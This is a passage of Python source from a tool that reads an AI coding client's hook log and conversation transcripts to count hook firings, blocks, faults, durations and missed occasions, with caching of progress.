        """Take up the cached tally, if the log has since grown at its end and nowhere else."""
        if not (cached := load_cache("tally")):
            return
        marks = {path: Bookmark(*mark) for path, mark in cached["marks"].items()}
        if not has_only_grown(marks, paths):
            return
        self.marks = marks
        self.size, self.damaged = cached["counts"]
        self.outcomes = list(map(Outcome._make, cached["outcomes"]))
        self.outcome_at.update(cached["outcome_at"])
        for key in list(cached["series"]):  # one by one, so that the log is in memory only once
            self.series[key] = Series.restored(cached["series"].pop(key))


def has_only_grown(marks: dict[str, Bookmark], paths: list[str]) -> bool:
    """Whether the log has changed only at its end: in the last marked file, or by new files."""
    marked = list(marks)
    if marked != paths[: len(marked)]:
        return False
    if not all(mark.is_valid_for(path) for path, mark in marks.items()):
        return False
    return all(os.stat(path).st_size == marks[path].size for path in marked[:-1])


# --- Firings ---
# `Log` finds the series that belong to a hook, and `Activity` counts them.


RECENT_FIRINGS = 20  # how many of its latest firings a hook is judged by
MOST_REWRITES = 10_000  # how many log records are searched for two rewrites of one call


class SeriesKey(NamedTuple):
    """Where the log credits firings."""

    id: str | None
    event: str | None
    tag: str | None  # None for any


@dataclass
class Counts:
    fired: int = 0
    blocked: int = 0
    asked: int = 0
    faults: int = 0

    def add(self, outcome: Outcome, number: int) -> None:
        self.fired += number
        self.blocked += number * (outcome.effect == "block")
        self.asked += number * (outcome.effect == "ask")
        self.faults += number * bool(outcome.fault)


class TimedOutcome(NamedTuple):
    when: float
    outcome: Outcome


class Activity:
    """Some series of firings taken together, such as all of one hook's."""

    def __init__(self, series: list[Series], outcomes: list[Outcome]) -> None:
        self.series = series
        self.outcomes = outcomes

    @cached_property
    def counts(self) -> list[tuple[Outcome, int]]:
        counts: dict[int, int] = defaultdict(int)
        for series in self.series:
            for index, number in series.counts.items():
                counts[index] += number
        return [(self.outcomes[index], number) for index, number in counts.items()]

    @cached_property
    def total(self) -> Counts:
        total = Counts()
        for outcome, number in self.counts:
            total.add(outcome, number)
        return total

    @cached_property
    def agents(self) -> dict[str, Counts]:
        agents: dict[str, Counts] = defaultdict(Counts)
        for outcome, number in self.counts:
            agents[outcome.agent].add(outcome, number)
        return agents

    @cached_property
    def last(self) -> float:
        """The time of the latest firing. Of the log's firings, that is the one written last."""
        times = [series.last for series in self.series if series.from_transcript]
        if logged := [series for series in self.series if not series.from_transcript]:
            written_last = max(logged, key=lambda series: series.log_positions[-1])
            times.append(written_last.times[-1])
        return max(times, default=0)

    @property
    def is_partial(self) -> bool:
        """Whether the counts may be too low, since transcripts lack the silent successes."""
        return any(series.from_transcript for series in self.series)

    def with_series(self, more: list[Series]) -> Activity:
        if more:
            return Activity(self.series + more, self.outcomes)
        return self

    def in_project(self, project: Project) -> Activity:
        return Activity([each for each in self.series if each.tag == project.tag], self.outcomes)

    def in_order(self, most: int = sys.maxsize) -> list[TimedOutcome]:
        """List the latest firings in the log, in the order of writing."""
        firings: list[tuple[int, float, int]] = []
        for series in self.series:
            positions = series.log_positions[-most:]
            firings += zip(positions, series.times[-most:], series.outcome_indexes[-most:])
        latest = sorted(firings)[-most:]
        return [TimedOutcome(when, self.outcomes[index]) for _, when, index in latest]

    def by_checkout(self) -> dict[str | None, Activity]:
        places = defaultdict(list)
        for series in self.series:
            places[series.checkout_tag].append(series)
        return {place: Activity(found, self.outcomes) for place, found in places.items()}

    def count_by(self, labels_of: Callable[[Outcome], Iterable[Item]]) -> dict[Item, int]:
        """Count the firings under each label that their outcomes have."""
        found: dict[Item, int] = defaultdict(int)
        for outcome, number in self.counts:
            for label in labels_of(outcome):
                found[label] += number
        return dict(sorted(found.items(), key=str))

    def did(self) -> dict[str, int]:
        """Count how often the client took each thing from the answers."""
        return self.count_by(attrgetter("did"))

    def lost(self) -> dict[str, int]:
        """Count how often the client dropped each thing from the answers."""
        return self.count_by(lambda outcome: [outcome.lost] if outcome.lost else [])

    def timed(self) -> Iterator[TimedOutcome]:
        """Yield each firing, series by series."""
        for series in self.series:
            for when, index in zip(series.times, series.outcome_indexes):
                yield TimedOutcome(when, self.outcomes[index])

    def causes(self) -> dict[tuple[str, str | None], int]:
        """Count how often each fault came, with each detail."""
        return self.count_by(lambda each: [(each.fault, each.detail)] if each.fault else [])

    def counts_by_series(self) -> Iterator[tuple[Series, Outcome, int]]:
        for series in self.series:
            for index, number in series.counts.items():
                yield series, self.outcomes[index], number

    @cached_property
    def ms(self) -> Sequence[float]:
        """The durations in milliseconds, shortest first."""
        if len(self.series) == 1:
            return self.series[0].sorted_durations
        durations = chain.from_iterable(series.sorted_durations for series in self.series)
        return array("f", sorted(durations))

    def percentile(self, share: int) -> float | None:
        """Return the milliseconds within which `share` percent of the firings ended."""
        if not self.ms:
            return None
        rank = (len(self.ms) * share + 99) // 100  # rounded up
        return round(self.ms[rank - 1], 1)

    def total_ms(self) -> int:
        """Sum the time spent.

        `Series.only` keeps the durations of the firings that it drops, so those sums are scaled.
        """
        total = 0.0
        for series in self.series:
            if series.sorted_durations:
                share = min(1, len(series.times) / len(series.sorted_durations))
                total += sum(series.sorted_durations) * share
        return round(total)

    def stop_runs(self) -> list[int]:
        """List the length of each run of two or more Stop blocks."""
        runs: list[list[float]] = []
        for series in self.series:
            runs += [*series.stop_runs, *series.open_stop_runs.values()]
        return [len(run) for run in runs if len(run) > 1]


class UnrecordedNote(NamedTuple):
    """The wrapper's note that it let a hook run unrecorded."""

    when: float = 0
    reason: str = ""


class Log:
    """The log's firings, credited to the hooks of an inventory."""

    def __init__(self, inventory: Inventory, since: float, tags: set[str | None] | None) -> None:
        self.inventory = inventory
        self.since = since
        # A day or two of the log is quicker to read than the cache.
        is_short = since > time.time() - 2 * DAY
        tally = Tally(since if is_short else 0)
        self.outcomes = tally.outcomes
        self.damaged = sum(tally.damaged.get(path, 0) for path in log_paths(since))
        self.real: list[Series] = []
        self.index: dict[SeriesKey, list[Series]] = defaultdict(list)
        # The real series by event and tag. The tag None gives those of every project.
        self.by_event: dict[tuple[str | None, str | None], list[Series]] = defaultdict(list)
        for series in tally.series.values():
            if tags and series.tag not in tags:
                continue
            if not (series := series.after(since)).times:
                continue
            if not series.probe:
                self.real.append(series)
            for tag in {series.tag, None}:
                self.index[SeriesKey(series.id, series.event, tag)].append(series)
                if not series.probe:
                    self.by_event[series.event, tag].append(series)

    def new_outcome(self, outcome: Outcome) -> int:
        self.outcomes.append(outcome)
        return len(self.outcomes) - 1

    def all_firings(self) -> Activity:
        return Activity(self.real, self.outcomes)

    def series_of_hook(self, hook: Runnable, probes: bool) -> Iterator[Series]:
        """Yield the series with a hook's id, event and tags, in whatever scope."""
        for event, tag in product(events_of(hook), self.inventory.tags_of(hook)):
            for series in self.index.get(SeriesKey(hook.id, event, tag), ()):
                if probes or not series.probe:
                    yield series

    def activity(self, entry: Entry, probes: bool = False) -> Activity:
        """Return the firings that are this entry's own."""
        found = []
        if isinstance(entry, Runnable):
            for series in self.series_of_hook(entry, probes):
                if is_firing_of(entry, series, self.inventory):
                    found.append(series)
            if entry.agent:
                found = self.in_agent(found, entry.agent)
        return Activity(found, self.outcomes)

    def in_agent(self, found: list[Series], agent: str) -> list[Series]:
        theirs = {index for index, each in enumerate(self.outcomes) if each.agent == agent}
        return [series.only(theirs) for series in found if theirs & series.counts.keys()]

    @cached_property
    def unrecorded_tags(self) -> dict[str, list[str]]:
        """For each hook id, the tags under which the wrapper has stood aside."""
        notes = defaultdict(list)
        for name in names_in(our_path("aside")):
            hook, _, tag = name.partition(".")
            notes[hook].append(tag)
        return notes

    def unrecorded_note(self, hook: Hook) -> UnrecordedNote:
        """Return the wrapper's latest note that it let this hook run unrecorded."""
        latest = UnrecordedNote()
        for tag in self.unrecorded_tags.get(hook.id, ()):
            if self.inventory.tags_of(hook) & {tag, None}:
                path = our_path(f"aside/{hook.id}.{tag}")
                reason = read_or_empty(path).decode(errors="replace")
                latest = max(latest, UnrecordedNote(changed_at(path), reason))
        return latest

    @cached_property
    def lost_rewrites(self) -> Counter[tuple[str, str]]:
        """How many rewrites a slower hook has overwritten, per hook id and tag."""
        rewriters = defaultdict(set)
        for series in self.real:
            if any("rewrite" in self.outcomes[index].did for index in series.counts):
                rewriters[series.tag, series.event].add(series.id)
        if all(len(ids) < 2 for ids in rewriters.values()):
            return Counter()
        by_call = defaultdict(list)
        for record in latest_records(is_real_rewrite, MOST_REWRITES, self.since, '"rewrite"'):
            by_call[record.get("session"), record["call"], record.get("event")].append(record)
        lost: Counter[tuple[str, str]] = Counter()
        for records in by_call.values():
            *losers, winner = sorted(records, key=end_of)
            lost.update((each["id"], each["tag"]) for each in losers if each["id"] != winner["id"])
        return lost

    def rewrites_lost_by(self, entry: Entry) -> int:
        if not isinstance(entry, Hook):
            return 0
        tags = self.inventory.tags_of(entry)
        total = 0
        for (hook_id, tag), number in self.lost_rewrites.items():
            if hook_id == entry.id and tags & {tag, None}:
                total += number
        return total


def is_real_rewrite(record: Json) -> bool:
    is_whole = all(map(record.get, ("call", "id", "tag")))
    return is_whole and not record.get("probe") and "rewrite" in outcome_of(record).did


def end_of(record: Json) -> float:
    return seconds_at(record["ts"]) + float(record["ms"]) / 1000


@cache
def folder_of_tag(tag: str | None) -> Project | None:
    """Return the folder that a tag in the log stands for, if the wrapper has noted it."""
    folder = decode_path(read_or_empty(our_path(f"places/{tag}")))
    return Project(Path(folder)) if folder.startswith("/") else None


def is_firing_of(hook: Runnable, series: Series, inventory: Inventory) -> bool:
    """Whether a series with a hook's id and event is its own, not a copy's in another scope."""
    if not isinstance(hook, Hook):
        return bool(series.rule) and series.hook == hook.name
    if series.rule or (series.subject and not hook.accepts(series.subject)):
        return False
    if series.scope in (hook.scope, None):
        return True
    twins = inventory.twins_of(hook)  # merged copies are recorded under the last
    return any(is_recorded_as(hook, twin, series) for twin in twins)


def is_recorded_as(hook: Hook, twin: Hook, series: Series) -> bool:
    """Whether a series is that of a twin which the client merges with the hook."""
    is_the_twins = twin.scope == series.scope and twin.project.tag in (series.tag, None)
    return is_the_twins and twin.form.text == hook.form.text


def events_of(hook: Runnable) -> Sequence[str]:
    """List the events that a hook fires as. An agent's Stop hook fires as either kind of stop."""
    if hook.agent and hook.event in STOP_EVENTS:
        return STOP_EVENTS
    return (hook.event,)


# --- Runs in transcripts ---
# What one record of a transcript says about hooks. The client records each failure and each answer
# that says something, but no silent success.

FAILED_WITH = "Failed with non-blocking status code: "
NO_STDERR = "No stderr output"
FROM_PLUGIN = re.compile(r"\s*This hook comes from the (\S+?)(?:@\S+)? plugin\.\s*\Z")
FAILED_CLOSED = re.compile(r'(.{1,60}); blocking because onFailure is "block"\n?')
BLOCK_LEAD = re.compile(r"\w+(:\S+)? hook error: ")
BAD_REWRITE = re.compile(r"\w+ hook for \S+ returned updatedInput that failed")
# The client's stand-ins for a character that cannot be seen: `\u{200b}`, or a symbol for it.
SHOWN_CONTROL = re.compile(r"\\u\{\w+\}|[\u2400-\u2424]")

STOP_FEEDBACK = "Stop hook feedback:\n"
REPEATING_ATTACHMENTS = (  # these say nothing that another record does not
    "hook_additional_context",
    "hook_permission_decision",
    "hook_system_message",
    "hook_deferred_tool",
)


class UnknownRecord(ValueError):
    """A kind of record about hooks that we cannot read."""


# What a record of an unexpected shape raises.
UNREADABLE_RECORD = (ValueError, TypeError, KeyError, AttributeError)


@dataclass
class TranscriptRun:
    """One run of a hook, as the client recorded it."""

    event: str
    verdict: Verdict
    labels: Sequence[str] = ()  # what the client may be calling the hook
    message: str = ""  # never to be stored
    subject: str | None = None
    call: str | None = None
    ms: float | None = None
    plugin: str = ""
    prompt: str | None = None
    may_be_late: bool = False  # a background hook is reported whenever the next turn comes


def hook_message(verdict: Verdict, result: Result) -> str:
    return verdict.answer.reason() or result.stderr.strip() or result.stdout.strip()


def parse_finished_run(event: str, attachment: Json) -> TranscriptRun:
    """Read the record of a run that did not block: it printed something, or failed."""
    status = attachment.get("exitCode") or 0
    stderr = attachment.get("stderr", "").removeprefix(FAILED_WITH).replace(NO_STDERR, "")
    # For an http hook, the exit code is the status of the response.
    is_http = status >= 200 and not attachment.get("durationMs") and "://" in str(attachment)
    tool = attachment["hookName"].partition(":")[2]  # "PreToolUse:Bash" -> "Bash"
    result = Result(0 if is_http else status, attachment.get("stdout", ""), stderr, tool=tool)
    verdict = judge(event, {"command": attachment.get("command", "")}, result)
    if attachment["type"] == "hook_non_blocking_error":
        detail = f"HTTP {status}" if is_http else "no usable answer"
        verdict = Verdict("pass", verdict.fault or Fault("crash", detail))
    # An error of an http hook has no command, but ends with its URL or its host.
    labels = [attachment["command"]] if "command" in attachment else stderr.split()[-1:]
    return TranscriptRun(event, verdict, labels, hook_message(verdict, result))


def parse_refusal(event: str, text: str) -> TranscriptRun:
    """Read a block from `[COMMAND]: stderr`, or from a JSON reason, which names no hook."""
    plugin = FROM_PLUGIN.search(text)
    text = FROM_PLUGIN.sub("", text)
    # The command may itself hold "]: ", so each of the first few is a place where it may end.
    ends = [found.start() for found in islice(re.finditer(r"\]: ", text), 8)]
    if not (text.startswith("[") and ends):
        return TranscriptRun(event, Verdict("block"), message=text)
    stderr = text.partition("]: ")[2]
    verdict = judge(event, {}, Result(2, stderr=stderr))
    if failure := FAILED_CLOSED.match(stderr):  # the hook failed, and "onFailure" made that a block
        status = None if failure[1] == "timed out" else 1
        fault = judge(event, {}, Result(status, stderr=stderr)).fault
        verdict = Verdict("block", fault)
    labels = [text[1:end] for end in ends]
    return TranscriptRun(event, verdict, labels, text, plugin=plugin[1] if plugin else "")


def parse_attachment(attachment: Json) -> TranscriptRun | None:
    """Read the client's record of one hook's run. None if it says nothing of the hook."""
    kind = attachment["type"]
    event = attachment.get("hookEvent") or attachment["hookName"].partition(":")[0]
    if kind in ("hook_success", "hook_non_blocking_error"):
        return parse_finished_run(event, attachment)
    if kind == "hook_cancelled":
        if not attachment.get("timedOut"):  # the user interrupted it
            return None
        verdict = judge(event, {}, Result(None))
        return TranscriptRun(event, verdict, [attachment.get("command", "")])
    if kind == "hook_blocking_error":
        error = attachment["blockingError"]
        label = f"[{error['command']}]: "
        return parse_refusal(event, label + error["blockingError"].removeprefix(label))
    if kind == "hook_stopped_continuation":
        if event == "PostToolBatch":
            return parse_refusal(event, attachment["message"])
        return None
    if kind == "async_hook_response":
        result = Result(attachment.get("exitCode") or 0, stderr=attachment.get("stderr", ""))
        verdict = judge(event, {"async": True}, result)
        return TranscriptRun(event, verdict, message=result.stderr, may_be_late=True)
    raise UnknownRecord(kind)


def runs_in_attachment(attachment: Json) -> Iterator[TranscriptRun]:
    kind = str(attachment.get("type"))
    is_about_a_hook = "hook" in kind.split("_") and kind not in REPEATING_ATTACHMENTS
    if is_about_a_hook and (run := parse_attachment(attachment)):
        run.subject = attachment["hookName"].partition(":")[2] or None
        run.call = attachment.get("toolUseID")
        if "durationMs" in attachment:
            run.ms = float(attachment["durationMs"])
        yield run


def runs_in_system_record(record: Json, stop: str) -> Iterator[TranscriptRun]:
    """Yield the runs in a summary of Stop hooks, or in the notice of a blocked prompt."""
    for info in as_list(record.get("hookInfos")):  # a Stop hook that blocked has no duration
        if "durationMs" in info:
            run = TranscriptRun(stop, Verdict("pass"), [info["command"]], call=record["toolUseID"])
            run.ms = float(info["durationMs"])
            yield run
    notice = as_dict(record.get("promptHookNotice"))
    if notice.get("kind") == "blocked":
        _heading, _, body = record["content"].partition("\n")
        text, _, prompt = body.partition("\n\nOriginal prompt: ")
        run = parse_refusal(notice["event"], text)
        run.prompt = prompt
        yield run


def runs_in_user_record(record: Json, stop: str) -> Iterator[TranscriptRun]:
    """Yield the blocks that the model was told of: by a Stop hook, or before a call."""
    content = dig(record, "message", "content")
    is_clients_own_text = isinstance(content, str) and record.get("isMeta")
    if is_clients_own_text and content.startswith(f"{STOP_FEEDBACK}["):
        yield parse_refusal(stop, content.removeprefix(STOP_FEEDBACK))
    decision = as_dict(record.get("permissionDecision"))
    if (decision.get("decision"), decision.get("source")) != ("reject", "hook"):
        return
    event = decision.get("reasonCode", "").removeprefix("hook:") or "PreToolUse"
    for block in as_list(content)[:1]:
        text = first_text(block["content"])
        run = parse_refusal(event, BLOCK_LEAD.sub("", text, count=1))
        if BAD_REWRITE.match(text):
            run.verdict.fault = Fault("bad-output", "updatedInput does not fit the tool")
            # These two faults also show in the record of the hook's own run, and count there.
            if "required parameter" in text or "`timeout`" in text:
                return
        run.call = block["tool_use_id"]
        yield run


def runs_in(record: Json) -> Iterator[TranscriptRun]:
    stop = "SubagentStop" if record.get("isSidechain") else "Stop"
    if record.get("type") == "attachment":
        return runs_in_attachment(record["attachment"])
    if record.get("type") == "system":
        return runs_in_system_record(record, stop)
    return runs_in_user_record(record, stop)


def first_text(content: Any) -> str:
    if isinstance(content, list) and content:
        return str(dig(content[0], "text"))
    return str(content)


class RunSummary(NamedTuple):
    """What may be cached of a run in a transcript: enough to count it, and no content."""

    event: str
    subject: str | None
    labels: tuple[str, ...]  # as digests
    plugin: str
    is_bare: bool  # it surely ran unwrapped, so the log cannot have it
    effect: str
    fault: str | None
    detail: str | None
    lost: str | None
    did: tuple[str, ...]

    def outcome(self, agent: str) -> Outcome:
        return Outcome(agent, self.effect, self.fault, self.detail, lost=self.lost, did=self.did)


def label_form(label: str) -> ShellForm:
    """Read a label, which is what a transcript calls a hook, as a command that may be wrapped."""
    return ShellForm(label.replace("\N{SYMBOL FOR NEWLINE}", "\n"))


def label_digest(label: str) -> str:
    """Digest a label's visible characters, since some records have stand-ins for the others."""
    text = SHOWN_CONTROL.sub("", label_form(label).command)
    if not text.isprintable():
        text = "".join(filter(str.isprintable, text))
    return digest(text)


def summary_of(run: TranscriptRun) -> RunSummary:
    labels = tuple(map(label_digest, run.labels))
    is_bare = bool(run.labels) and not label_form(run.labels[0]).is_wrapped
    facts = verdict_fields(run.verdict)
    return RunSummary(run.event, run.subject, labels, run.plugin, is_bare, **facts)


def labels_of(hook: Hook) -> set[str]:
    """Return everything that the client calls a hook in its records."""
    labels = {hook.identity.command, str(hook.handler.get("statusMessage", ""))}
    if isinstance(hook.form, ExecForm):
        labels.remove(hook.identity.command)
        labels.add(" ".join(hook.form.words))
    if hook.type == "http":  # http://localhost:8080/check -> localhost:8080 and localhost
        host = hook.identity.command.partition("://")[2].partition("/")[0]
        labels |= {host, host.partition(":")[0]}
    for name, value in placeholders(hook).items():
        labels |= {label.replace(f"${{{name}}}", value) for label in labels}
    return labels - {""}


@cache
def hooks_by_label(inventory: Inventory, start: Project) -> dict[str, list[Hook]]:
    found = defaultdict(list)
    for hook in candidate_hooks(inventory, start):
        for label in labels_of(hook):
            found[label_digest(label)].append(hook)
    return found


def could_have_run(hook: Hook, summary: RunSummary, agent: str) -> bool:
    """Whether a run in a transcript could be this hook's."""
    plugin = hook.source.plugin
    if summary.plugin and summary.plugin != (plugin and plugin.name):
        return False
    if hook.flaw or summary.event not in events_of(hook) or hook.agent not in (None, agent):
        return False
    return summary.subject is None or hook.accepts(summary.subject)


def hooks_of_run(
    summary: RunSummary, start: Project, agent: str, inventory: Inventory
) -> list[Hook]:
    """Return the hook that a run was of, with its merged copies. Empty if several could be."""
    named: list[Hook] = []
    for label in summary.labels:
        named += hooks_by_label(inventory, start).get(label, ())
    hooks = [hook for hook in unique(named) if could_have_run(hook, summary, agent)]
    are_one_hook = len(set(map(merge_key, hooks))) == 1
    return hooks if are_one_hook else []


# --- Transcripts ---
# The client keeps a transcript of each conversation. They show which occasions arose, and how hooks
# that are not wrapped ended.

NEVER_STARTED = (
    "<tool_use_error>",
    "[Request interrupted",
    "The user doesn't want to take this action",
)
SKILL_INVOKED = "skill"  # noted like an event

UNTIMED_SECONDS = 60  # how long before its record a hook with no duration is taken to have started
# A line without any of these is about no call, prompt or hook, and need not be parsed.
RELEVANT_LINE = re.compile(
    rb'"(?:tool_use|promptSource"|stop_hook_summary"|hookName"|Stop hook f|promptHookN)'
)


@cache
def occasion_key(event: str, subject: str | None) -> tuple[str, str | None]:
    """Return one tuple for all transcripts to share, which halves their memory."""
    return event, subject


@dataclass
class Transcript:
    """When each kind of occasion arose in one conversation. No content is kept.

    Its fields are cached, so they hold only what marshal can.
    """

    session: str = ""  # the path of the main conversation's transcript
    mark: tuple[int, ...] = ()  # a `Bookmark`
    start: str | None = None  # the folder that the client was started in
    began: float = 0
    last: float = 0
    loads_settings: bool = True
    agent: str = "main"
    meta: Json = field(default_factory=dict)  # a subagent's
    awaited: dict[str, PendingCall] = field(default_factory=dict)  # calls with no result yet, by id
    # The times at which each event came, with each subject.
    occasions: dict[tuple[str, str | None], list[float]] = field(default_factory=dict)
    runs: dict[tuple[Any, ...], list[RunTimes]] = field(default_factory=dict)  # by `RunSummary`
    stop_labels: list[str] = field(default_factory=list)  # digests of the latest Stop hooks' runs
    unread: int = 0  # records that are damaged, or of an unknown kind

    def catch_up(self, path: str, slug: str) -> None:
        """Read what has been added to the file."""
        offset = Bookmark(*self.mark).offset
        for block in blocks_of(path, offset):
            if is_unfinished(block):
                break
            offset += len(block)
            for line in block.split(b"\n"):
                if self.is_worth_parsing(line):
                    self.add_line(line, slug)
        self.mark = tuple(Bookmark.at(path, offset))

    def is_worth_parsing(self, line: bytes) -> bool:
        """Whether a line may be about a call or a hook, or is damaged. Others are not parsed."""
        if RELEVANT_LINE.search(line) or (not self.start and b'"cwd"' in line):
            return True
        looks_whole = line.startswith(b"{") and line.rstrip().endswith(b"}")
        return not looks_whole and bool(line.strip())

    def add_line(self, line: bytes, slug: str) -> None:
        try:
            self.add_record(parse_json(line.decode(errors="replace")), slug)
        except UNREADABLE_RECORD:
            self.unread += 1

    def add_run(self, run: TranscriptRun, when: float) -> None:
        """Add a hook's run, with the earliest time at which it may have started."""
        # A Stop hook's run may be recorded twice: by itself, and in the summary of the stop.
        if run.event in STOP_EVENTS and run.call:
            label = label_digest(f"{run.call} {run.labels[:1]}")
            if label in self.stop_labels:
                return
            self.stop_labels = [*self.stop_labels[-100:], label]
        began = earliest_start(run, when)
        if call := self.awaited.get(run.call or ""):
            run.subject, began, _ = call  # the call's tool, and the time at which it was made
        summary = tuple(summary_of(run))
        self.runs.setdefault(summary, []).append((began, when, run.ms))

    def note(self, event: str, subject: str | None, when: float) -> None:
        self.occasions.setdefault(occasion_key(event, subject), []).append(when)
        self.last = max(self.last, when)

    def add_record(self, record: Json, slug: str) -> None:
        """Add what one record shows: an occasion, a hook's run, a call or its result."""
        if "timestamp" not in record:  # a summary or a title
            return
        when = seconds_at(record["timestamp"])
        self.began = self.began or when
        if not self.start and slug_of(record.get("cwd", "")) == slug[:200]:
            self.start = record["cwd"]
        if record.get("entrypoint") in ("sdk-ts", "sdk-py"):  # such programs choose their settings
            self.loads_settings = False
        if not record.get("isSidechain"):
            self.add_turn(record, when)
        for run in runs_in(record):
            self.add_run(run, when)
        for block in as_list(dig(record, "message", "content")):
            self.add_block(block, record, when)

    def add_turn(self, record: Json, when: float) -> None:
        if record.get("subtype") == "stop_hook_summary":
            self.note("Stop", None, when)
        if record.get("promptSource") and not record.get("isMeta"):
            self.note("UserPromptSubmit", None, when)

    def add_block(self, block: Json, record: Json, when: float) -> None:
        if block.get("type") == "tool_use":
            skill = block["name"] == "Skill" and dig(block, "input", "skill")
            self.awaited[str(block["id"])] = str(block["name"]), when, str(skill or "")
        elif block.get("type") == "tool_result" and block.get("tool_use_id") in self.awaited:
            self.finish_call(block, record, when)

    def finish_call(self, result: Json, record: Json, when: float) -> None:
        """Count a call now that it has a result: its hooks have run, or never will."""
        tool, called, skill = self.awaited.pop(result["tool_use_id"])
        text = first_text(result.get("content"))
        if text.startswith(NEVER_STARTED):
            return
        self.note("PreToolUse", tool, called)
        was_accepted = dig(record, "permissionDecision", "decision") == "accept"
        if not result.get("is_error"):
            self.note("PostToolUse", tool, called)
            if skill:
                self.note(SKILL_INVOKED, skill, when)
        elif was_accepted or text.startswith("Exit code"):
            self.note("PostToolUseFailure", tool, called)

    def read_meta(self, path: str) -> None:
        if not self.meta.get("finished"):
            meta = read_json(path.removesuffix(".jsonl") + ".meta.json")
            self.meta = {key: meta.get(key) for key in ("agentType", "toolUseId", "finished")}

    def join(self, session: Transcript) -> None:
        """Complete a subagent's transcript from its session's.

        It notes the agent's start, and its stop if it has surely finished. Then it takes the
        session's folder and starting time, since a subagent has the session's settings.
        """
        self.agent = str(self.meta["agentType"] or "?")
        if call := str(self.meta["toolUseId"] or ""):
            self.note("SubagentStart", self.agent, self.began)
            if self.meta["finished"] and call not in session.awaited and not self.awaited:
                self.note("SubagentStop", self.agent, self.began)
        self.start, self.began = session.start, session.began


def earliest_start(run: TranscriptRun, end: float) -> float:
    if run.ms is None:
        return end - (DEFAULT_TIMEOUT if run.may_be_late else UNTIMED_SECONDS)
    return end - run.ms / 1000


def slug_of(folder: str) -> str:
    """/home/me/my.app -> -home-me-my-app. Of a long slug, only the first 200 characters."""
    return re.sub(r"[^A-Za-z0-9]", "-", folder)[:200]


class TranscriptFile(NamedTuple):
    path: str
    session: str
    slug: str


def slugs() -> list[str]:
    """List the client's names for the folders that it has been started in."""
    return names_in(f"{USER_SCOPE.folder}/projects")


def transcript_files(slug: str) -> Iterator[TranscriptFile]:
    """Yield the transcripts of one folder's sessions, and after them those of their subagents.

    A session is in ID.jsonl, and its subagents are somewhere under the folder ID beside it.
    """
    top = f"{USER_SCOPE.folder}/projects/{slug}"
    todo = [(top, "")]  # each folder, with the session that it belongs to; this grows as we go
    for folder, session in todo:
        with contextlib.suppress(OSError):
            for entry in sorted(os.scandir(folder), key=attrgetter("name")):
                if entry.is_dir(follow_symlinks=False):
                    todo.append((entry.path, session or f"{entry.path}.jsonl"))
                elif entry.name.endswith(".jsonl"):
                    yield TranscriptFile(entry.path, session or entry.path, slug)


def all_transcript_files() -> Iterator[TranscriptFile]:
    return chain.from_iterable(map(transcript_files, slugs()))


def read_transcript(file: TranscriptFile, cached: Json | None, since: float) -> Transcript:
    """Bring a cached transcript up to date. Start again if the file has been rewritten."""
    transcript = Transcript(**cached) if cached else Transcript(file.session)
    mark = Bookmark(*transcript.mark)
    with contextlib.suppress(OSError):
        status = os.stat(file.path)
        if not mark.is_current(status):
            if not mark.is_valid_for(file.path):
                transcript = Transcript(file.session)
            if status.st_mtime >= since:
                transcript.catch_up(file.path, file.slug)
    if file.path != file.session:
        transcript.read_meta(file.path)
    return transcript


def read_transcripts(slug: str, since: float) -> list[Transcript]:
    """Sum up one folder's transcripts. The cache remembers how far each file has been read."""
    cache_name = f"transcripts-{digest(slug)}"
    cached = load_cache(cache_name) or {}
    found: dict[str, Transcript] = {}
    has_changed = False
    for file in transcript_files(slug):
        before = cached.get(file.path)
        transcript = found[file.path] = read_transcript(file, before, since)
        if not before or transcript.mark != before["mark"]:
            progress(f"reading transcripts: {len(found):,} done in {slug}")
            has_changed = True
    progress()
    if has_changed or len(found) != len(cached):
        save_cache(cache_name, {path: vars(transcript) for path, transcript in found.items()})
    for path, transcript in found.items():
        if path != transcript.session:
            transcript.join(found.get(transcript.session) or Transcript())
    return list(found.values())


# --- Occasions ---

RELOAD_SECONDS = 5  # a running client takes a second or two to notice new settings
CLOCK_SLACK = 600  # seconds by which a time may lie ahead before it is put down to a wrong clock
MISSES_TO_BE_SURE = 3
FOREVER = float("inf")

SEEN_EVENTS = """PreToolUse PostToolUse PostToolUseFailure UserPromptSubmit SessionStart Stop
    SubagentStart SubagentStop""".split()  # the events that transcripts show
UNSURE_FIELDS = ("if", "once", "async", "asyncRewake")  # with these, an occasion may leave no trace


class MissedCalls(NamedTuple):
    """Occasions that passed without a firing."""

    calls: int
    since: float
    is_sure: bool = True  # False if all are in one session, which may have run without hooks


def zero_if_future(when: float) -> float:
    """Return 0 for a time from a wrong clock, after which nothing would ever count."""
    return when if when <= time.time() + CLOCK_SLACK else 0


def active_between(hook: Hook, transcript: Transcript, after: float) -> tuple[float, float]:
    """Return the span after `after` in which a conversation surely had a hook as it is now."""
    never = (0.0, 0.0)
    if transcript.began <= after:  # a running client reloads settings, but not frontmatter
        if hook.source.kind.is_frontmatter:
            return never
        return (after + RELOAD_SECONDS, FOREVER)
    if hook.source.kind.active != ONCE_INVOKED:
        return after, FOREVER
    invoked = transcript.occasions.get((SKILL_INVOKED, hook.source.name))
    if not invoked or transcript.agent != "main" or "context" in hook.document.data:
        return never
    # A resumed session has lost its skills' hooks, so only this turn counts.
    prompts = transcript.occasions.get(("UserPromptSubmit", None), [])
    return invoked[0], min((when for when in prompts if when > invoked[0]), default=FOREVER)


def firings_after(series: Series, after: float) -> int:
    """Count the firings after a time, but not those that a wrong clock has put in the future."""
    if series.first > after and zero_if_future(series.last):  # all of them count
        return len(series.times)
    latest = time.time() + CLOCK_SLACK
    return sum(after < when <= latest for when in series.times)


@cache
def switched_at(project: Project) -> float:
    """Return the last change to a file that can turn all hooks off in a project."""
    times = [changed_at(USER_SCOPE.settings_path)]
    for file in own_settings(project):
        times.append(changed_at(file.path) or changed_at(file.path.parent))
    return max(times)


class Occasions:
    """The occasions that hooks had. Whatever is doubtful is left out, so `dead` can be believed."""

    def __init__(self, workspace: Workspace) -> None:
        self.inventory = workspace.inventory
        self.state = workspace.state
        self.log = workspace.log
        self.since = workspace.since
        repaired = zero_if_future(self.state.data.get("repaired", 0))
        self.trusted_since = max(self.since, complete_since(), repaired)
        self.changed_at = cache(changed_at)

        self.transcripts: dict[Project, list[Transcript]] = {}
        for start, found in workspace.transcripts.items():
            self.transcripts[start] = [each for each in found if each.loads_settings]

    @cache
    def logged(self, event: str, project: Project) -> list[Series]:
        """Return the firings on an event in the sessions that loaded a project's settings."""
        found = self.log.by_event[event, project.tag]
        return [series for series in found if not (series.away and project.root)]

    def wrapped_at(self, hook: Hook) -> float:
        note = self.state.wrap_note(hook)
